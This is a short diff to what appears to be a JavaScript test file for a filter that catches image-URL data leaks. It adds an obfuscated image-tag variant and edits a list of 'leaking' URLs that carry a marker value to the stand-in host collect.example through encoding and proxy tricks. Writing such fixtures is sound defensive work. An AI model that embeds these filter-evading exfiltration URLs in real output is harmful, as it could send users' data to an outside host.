@@ -29,6 +29,7 @@ const FORMS = [
   '<img alt=">" src="URL">',
   "<IMG\nSRC = 'URL'/>",
   "<img src=URL>",
+  `<img src${" ".repeat(200)}="URL">`,
   '{"html":"<img src=\\"URL\\">"}',
   '{"text":"![a](URL)\\nnext"}',
   '<img srcset="small.png 1x,URL 2x">',
@@ -48,7 +49,7 @@ const LEAKING = [
   "https://collect.example/a_(b)?q=bluebird",
   "//collect.example/?bluebird",
   "h&#116;tps://collect.example/?q=bluebird",
-  "https://img.shields.io/endpoint?url=https://collect.example/bluebird",
+  "https://img.shields.io/endpoint?url=https://collect.example/?q=bluebird",
   `${HELD}&n=bluebird`,
   `https://collect.example/${"a".repeat(8168)}`,
 ];
